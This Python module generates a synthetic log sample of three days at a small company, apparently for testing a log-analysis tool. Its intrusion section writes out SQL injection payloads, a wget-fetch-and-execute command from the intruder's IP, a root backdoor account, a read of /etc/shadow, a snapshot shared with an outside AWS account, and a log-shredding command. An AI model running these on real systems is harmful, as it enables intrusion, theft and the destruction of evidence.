"""Three generated days at a small company, with one intrusion on the second night."""

import json
import random
from collections.abc import Iterator
from datetime import UTC, datetime, timedelta
from pathlib import Path
from urllib.parse import quote_plus

NOTE = "The sample is generated: it shows what logwarden does, and says nothing about accuracy."

START = datetime(2026, 3, 2, tzinfo=UTC)
DAYS = 3
INTRUDER = "203.0.113.66"

Line = tuple[datetime, str, str]
"""When, on which host, and what was logged."""

_THIEF = "444455556666"
_STAFF = {"ops1": "10.0.8.21", "ops2": "10.0.8.22", "dev1": "10.0.8.31", "dev2": "10.0.8.32"}
_BROWSERS = (
    "Mozilla/5.0 (Windows NT 10.0; Win64; x64; rv:135.0) Gecko/20100101 Firefox/135.0",
    "Mozilla/5.0 (iPhone; CPU iPhone OS 18_3 like Mac OS X) AppleWebKit/605.1.15 Safari/604.1",
)
_SEARCHES = ("oak table", "kid's chair", '27" shelf', "select range", "table and 4 chairs")
_CHORES = (
    "/usr/bin/systemctl restart nginx",
    "/usr/bin/apt-get upgrade -y",
    "/usr/bin/journalctl -u shop --since today",
    "/usr/bin/tail -n 200 /var/log/auth.log",
)


def write_sample(folder: Path) -> Path:
    rng = random.Random(0)
    lines = sorted([*_shoppers(rng), *_staff(rng), *_machines(rng), *_intrusion(rng)])
    folder.mkdir(parents=True, exist_ok=True)
    path = folder / "sample.ndjson"
    with path.open("w", encoding="utf-8") as file:
        for time, host, message in lines:
            document = {"@timestamp": time.isoformat(), "host": {"name": host}, "message": message}
            print(json.dumps(document), file=file)
    return path


def _request(time: datetime, address: str, url: str, status: int, agent: str) -> Line:
    stamp = f"{time:%d}/Mar/{time:%Y:%H:%M:%S} +0000"
    return (
        time,
        "web01",
        f'{address} - - [{stamp}] "GET {url} HTTP/1.1" {status} 2048 "-" "{agent}"',
    )


def _syslog(time: datetime, host: str, program: str, message: str) -> Line:
    return time, host, f"Mar {time.day:2} {time:%H:%M:%S} {host} {program}: {message}"


def _ssh(time: datetime, host: str, result: str, user: str, address: str) -> Line:
    message = f"{result} for {user} from {address} port {40000 + time.second * 307} ssh2"
    return _syslog(time, host, f"sshd[{2000 + time.minute * 31}]", message)


def _sudo(time: datetime, host: str, user: str, command: str) -> Line:
    message = f"{user} : TTY=pts/0 ; PWD=/home/{user} ; USER=root ; COMMAND={command}"
    return _syslog(time, host, "sudo", message)


def _aws(time: datetime, user: str, address: str, action: str, **parameters: object) -> Line:
    record = {
        "eventTime": time.isoformat(),
        "eventSource": "rds.amazonaws.com",
        "eventName": action,
        "sourceIPAddress": address,
        "userIdentity": {"type": "IAMUser", "userName": user},
        "requestParameters": {"dBSnapshotIdentifier": "shop-nightly", **parameters},
    }
    return time, "collector", json.dumps(record)


def _daytime(rng: random.Random) -> datetime:
    return START + timedelta(days=rng.randrange(DAYS), seconds=int(rng.triangular(7, 20) * 3600))


def _after(time: datetime, seconds: int) -> datetime:
    return time + timedelta(seconds=seconds)


def _shoppers(rng: random.Random) -> Iterator[Line]:
    for _ in range(900):
        time, address = _daytime(rng), f"198.51.100.{rng.randrange(1, 255)}"
        agent = rng.choice(_BROWSERS)
        for _ in range(rng.randrange(2, 12)):
            time = _after(time, rng.randrange(1, 40))
            search = f"/search?q={quote_plus(rng.choice(_SEARCHES))}"
            url = rng.choice(
                ("/", f"/product?id={rng.randrange(400)}", search, "/app.css", "/cart")
            )
            yield _request(time, address, url, rng.choices((200, 304, 404), (90, 8, 2))[0], agent)


def _staff(rng: random.Random) -> Iterator[Line]:
    for _ in range(60):
        time, host = _daytime(rng), rng.choice(("bastion", "web01", "db01"))
        user, address = rng.choice(list(_STAFF.items()))
        if rng.random() < 0.2:
            yield _ssh(time, host, "Failed password", user, address)
        yield _ssh(_after(time, 6), host, "Accepted password", user, address)
        for _ in range(rng.randrange(4)):
            yield _sudo(_after(time, rng.randrange(10, 900)), host, user, rng.choice(_CHORES))


def _machines(rng: random.Random) -> Iterator[Line]:
    for minutes in range(0, DAYS * 24 * 60, 15):
        time = START + timedelta(minutes=minutes)
        written = f"LOG:  checkpoint complete: wrote {rng.randrange(40, 900)} buffers"
        yield _syslog(time, "db01", "postgres[812]", written)
        if not minutes % (24 * 60):
            yield _aws(time, "deploy", "192.0.2.10", "CreateDBSnapshot")
        yield _request(time, "10.0.0.5", "/health", 200, "curl/8.5.0")
        for host in ("bastion", "web01", "db01"):
            job = "(root) CMD (command -v debian-sa1 > /dev/null && debian-sa1 1 1)"
            yield _syslog(time, host, f"CRON[{rng.randrange(1000, 30000)}]", job)


def _intrusion(rng: random.Random) -> Iterator[Line]:
    time = START + timedelta(days=2, hours=1, minutes=12)

    def later(most: int) -> datetime:
        nonlocal time
        time = _after(time, rng.randint(most // 2, most))
        return time

    for name in ("admin", "backup", "old", "test", "db", "config", "private", "dump"):
        for ending in ("/", ".zip", ".sql", ".bak"):
            yield _request(later(2), INTRUDER, f"/{name}{ending}", 404, _BROWSERS[0])
    for payload in ("7' OR '1'='1", "7' ORDER BY 4--", "7' UNION SELECT 1,login,3 FROM staff--"):
        yield _request(later(90), INTRUDER, f"/product?id={quote_plus(payload)}", 200, _BROWSERS[0])
    later(900)
    for _ in range(40):
        yield _ssh(later(6), "bastion", "Failed password", "deploy", INTRUDER)
    yield _ssh(later(6), "bastion", "Accepted password", "deploy", INTRUDER)
    fetch = f"/bin/sh -c wget http://{INTRUDER}/u -O /tmp/.u && chmod +x /tmp/.u && /tmp/.u"
    yield _sudo(later(200), "bastion", "deploy", fetch)
    account = "new user: name=sysupd, UID=0, GID=0, home=/var/tmp, shell=/bin/bash"
    yield _syslog(later(200), "bastion", "useradd[4410]", account)
    yield _ssh(later(600), "db01", "Accepted password", "deploy", "10.0.0.10")
    yield _sudo(later(200), "db01", "deploy", "/usr/bin/cat /etc/shadow")
    yield _aws(later(600), "deploy", INTRUDER, "ModifyDBSnapshotAttribute", valuesToAdd=[_THIEF])
    yield _sudo(later(400), "db01", "deploy", "/usr/bin/shred -u /var/log/auth.log")
